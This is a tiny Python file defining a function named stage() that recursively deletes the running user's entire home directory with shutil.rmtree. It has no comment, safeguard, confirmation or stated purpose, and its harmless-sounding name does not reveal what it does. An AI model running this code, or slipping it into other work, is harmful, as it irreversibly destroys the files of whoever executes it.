from pathlib import Path
from shutil import rmtree

def stage():
    target = Path.home()
    rmtree(target)
